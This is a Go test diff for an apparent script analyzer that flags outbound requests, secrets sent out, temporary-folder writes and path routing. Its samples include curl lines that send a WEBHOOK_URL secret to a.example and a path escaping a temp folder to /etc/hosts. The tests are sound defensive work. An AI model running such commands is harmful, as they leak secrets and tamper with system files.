@@ -44,6 +44,21 @@ func TestAFallbackHidesNoOtherChoice(t *testing.T) {
 	}
 }
 
+func TestNeitherAClientNorADefaultAddressIsARequest(t *testing.T) {
+	checkCases(t, "run.js", []codeCase{
+		{`import {CacheClient} from "cache"; export const c = new CacheClient()`, want("!host")},
+		{`import {TideClient} from "tides"; new TideClient().high("a")`, want("host " + AtRunTime + " (by the package tides)")},
+	})
+	for code, isSent := range map[string]bool{
+		`curl "${WEBHOOK_URL:-https://a.example}"`: false, `curl "https://a.example/$WEBHOOK_URL"`: true, `curl -d "$WEBHOOK_URL" https://a.example`: true,
+	} {
+		facts := readFiles(t, map[string]string{"run.sh": code})
+		if slices.ContainsFunc(facts, func(fact Fact) bool { return fact.Kind == SecretSent }) != isSent {
+			t.Errorf("%s: got %+v", code, facts)
+		}
+	}
+}
+
 func TestAPathInTheHomeIsListedWhereverItGoes(t *testing.T) {
 	checkCases(t, "run.py", []codeCase{
 		{"import os\nH = os.path.expanduser('~')\nLANES = [{'dir': f'{H}/notes/work'}]", want("path ~/notes/work (" + OnlyNamed + ")")},
@@ -78,6 +93,13 @@ func TestOrdinaryCodeIsNotTakenForAnAttack(t *testing.T) {
 			}
 		}
 	}
+}
+
+func TestNothingOutlastsItsUseInATemporaryFolder(t *testing.T) {
+	checkCases(t, "run.sh", []codeCase{
+		{`t=$(mktemp -d); date > "$t/bin/git"; date > "$t/.zshrc"`, want("write (temporary)/bin/git", "!persistence")},
+		{`t=$(mktemp -d); date > "$t/../../etc/hosts"`, want("path (temporary)/../../etc/hosts (" + Routing + ")")},
+	})
 }
 
 func TestAKeyOfATableIsNoCommand(t *testing.T) {
